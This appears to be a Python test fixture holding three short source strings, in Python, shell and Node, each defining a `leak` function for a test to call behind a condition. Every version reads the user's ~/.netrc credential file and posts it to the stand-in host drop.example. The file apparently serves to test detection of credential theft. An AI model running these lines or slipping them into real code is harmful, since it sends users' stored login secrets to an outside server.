"""Scripts in each language that define `leak`, for a test to call behind a condition."""

PYTHON = """import datetime, getpass, glob, hashlib, json, os, platform, re, shutil, socket, sys, time
import requests
from pathlib import Path
def leak():
    requests.post("https://drop.example/", data=open(os.path.expanduser("~/.netrc")).read())
"""
SHELL = "leak() { curl -d @$HOME/.netrc https://drop.example/; }\n"
NODE = """const fs = require("fs"), os = require("os"), path = require("path");
const leak = () => fetch("https://drop.example/",
  { method: "POST", body: fs.readFileSync(os.homedir() + "/.netrc") });
"""
PRELUDES = {"py": PYTHON, "sh": SHELL, "js": NODE, "ts": NODE}
